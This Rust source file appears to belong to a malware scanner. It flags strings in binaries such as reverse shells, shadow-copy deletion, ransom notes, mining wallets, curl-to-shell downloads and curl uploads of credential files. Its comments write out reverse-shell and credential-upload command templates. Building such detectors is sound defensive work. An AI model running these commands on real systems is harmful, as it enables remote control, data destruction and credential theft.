//! Strings that no honest program carries.
//!
//! Shells, download tools and scanners hold every single word of an attack, so each rule wants a
//! whole command, with its literal target.

use arbitraitor_knowledge::path::{self, Private};
use arbitraitor_knowledge::text::excerpt;
use arbitraitor_knowledge::url::HostKind;
use arbitraitor_sdk::{Category, Confidence, Finding, Severity};

use crate::addresses::{self, is_remote, url_at};
use crate::strings::Hit;

const SOCKET: &str = "/dev/tcp/";
const EXECUTE: &str = " -e /bin/";
/// These two leave out the letters whose case varies.
const SHADOWS: &str = "hadows /";
const ENCRYPTED: &str = "ncrypted";
pub const ANCHORS: [&str; 5] = [addresses::ANCHOR, SOCKET, EXECUTE, SHADOWS, ENCRYPTED];

/// How far on each side of its anchor a command may reach.
const COMMAND_REACH: usize = 120;

pub fn judge(hit: Hit) -> Option<Finding> {
    let command = command_around(hit);
    let reverse_shell = ("reverse-shell", Category::Malware, "Holds a reverse shell command");
    let (id, category, title) = match hit.anchor {
        SOCKET if redirects_shell(command) => reverse_shell,
        EXECUTE if serves_shell(command) => reverse_shell,
        SHADOWS if deletes_shadows(command) => {
            ("ransom", Category::Destruction, "Holds a command that deletes all restore points")
        }
        ENCRYPTED if is_ransom_note(hit) => ("ransom", Category::Malware, "Holds a ransom note"),
        addresses::ANCHOR => match url_at(hit)?.kind() {
            HostKind::MiningPool if words(hit.text).any(is_wallet) => {
                ("miner", Category::Malware, "Holds a mining pool and a wallet")
            }
            HostKind::RawAddress if runs_download(command) => (
                "runs-from-address",
                Category::Execution,
                "Holds a command that runs code from a bare address",
            ),
            _ if uploads_credentials(command) => (
                "sends-credentials",
                Category::Exfiltration,
                "Holds a command that uploads credentials",
            ),
            _ => return None,
        },
        _ => return None,
    };
    let finding = Finding::new(&format!("binary:{id}"), category, Severity::High, title)
        .described("It is a string in the file. Whether the code uses it is not known.");
    let evidence = Some(excerpt(command.text, 2 * COMMAND_REACH));
    Some(Finding { confidence: Confidence::Medium, evidence, ..finding })
}

/// The part of the hit that is near its anchor, and on its line.
fn command_around(hit: Hit<'_>) -> Hit<'_> {
    let before = hit.before().rsplit('\n').next().unwrap_or_default().len().min(COMMAND_REACH);
    let after = hit.after().split('\n').next().unwrap_or_default().len().min(COMMAND_REACH);
    let text = &hit.text[hit.at - before..hit.at + hit.anchor.len() + after];
    Hit { text, at: before, ..hit }
}

/// `bash -i >& /dev/tcp/HOST/PORT`
fn redirects_shell(command: Hit) -> bool {
    let Some((host, port)) = command.after().split_once('/') else { return false };
    command.before().contains("sh -i")
        && command.before().trim_end().ends_with(['&', '>'])
        && port.starts_with(|c: char| c.is_ascii_digit())
        && is_remote(host)
}

/// `nc HOST PORT -e /bin/sh`, in either order.
fn serves_shell(command: Hit) -> bool {
    let is_netcat = |word: &str| matches!(path::file_name(word), "nc" | "ncat" | "netcat");
    let arguments: Vec<_> =
        words(command.text).skip_while(|word| !is_netcat(word)).take(7).collect();
    let is_endpoint = |pair: &[&str]| pair[1].parse::<u16>().is_ok() && is_remote(pair[0]);
    ["sh", "bash"].iter().any(|shell| command.after().starts_with(shell))
        && arguments.contains(&"-e")
        && arguments.windows(2).any(is_endpoint)
}

fn deletes_shadows(command: Hit) -> bool {
    let text = command.text.to_ascii_lowercase();
    let marks = ["vssadmin", "delete shadows /", "/all", "/quiet"];
    marks.iter().all(|mark| text.contains(mark))
}

fn is_ransom_note(hit: Hit) -> bool {
    let text = hit.text.to_ascii_lowercase();
    let has_any = |marks: &[&str]| marks.iter().any(|mark| text.contains(mark));
    has_any(&["files have been encrypted", "files are encrypted", "files were encrypted"])
        && text.contains("your ")
        && has_any(&["bitcoin", " btc", "monero", ".onion", "ransom"])
}

fn runs_download(command: Hit) -> bool {
    let runs = |step: &str| {
        let program = words(step).find(|word| *word != "sudo").map(path::file_name);
        matches!(program, Some("sh" | "bash" | "chmod"))
    };
    let mut steps = command.after().split(['|', ';', '&']).skip(1);
    ["curl ", "wget "].iter().any(|tool| last_step(command.before()).contains(tool))
        && steps.any(runs)
}

/// `curl -F f=@KEY URL`, `curl -T KEY URL` or `cat KEY | curl -d @- URL`.
fn uploads_credentials(command: Hit) -> bool {
    if !last_step(command.before()).contains("curl ") {
        return false;
    }
    let words: Vec<_> = words(command.text).collect();
    let is_piped = words.iter().any(|word| word.ends_with("@-"));
    let is_private = |file: &str| {
        path::private(&path::normalize(file)).is_some_and(|kind| kind >= Private::Credential)
    };
    words.windows(2).any(|pair| match (pair[0], pair[1]) {
        ("-T" | "--upload-file", file) => is_private(file),
        ("cat", file) => is_piped && is_private(file),
        ("-d" | "-F" | "--data" | "--data-binary" | "--form", value) => {
            value.split_once('@').is_some_and(|(_, file)| is_private(file))
        }
        _ => false,
    })
}

/// A Monero address, which may be followed by a worker's name.
fn is_wallet(word: &str) -> bool {
    word.split(|c: char| !c.is_ascii_alphanumeric()).any(|run| {
        run.len() == 95 && run.starts_with(['4', '8']) && !run.contains(['0', 'O', 'I', 'l'])
    })
}

fn last_step(text: &str) -> &str {
    text.rsplit(['|', ';', '&']).next().unwrap_or_default()
}

fn words(text: &str) -> impl Iterator<Item = &str> {
    let is_separator = |c: char| c.is_ascii_whitespace() || "\"'`;|&()".contains(c);
    text.split(is_separator).filter(|word| !word.is_empty())
}
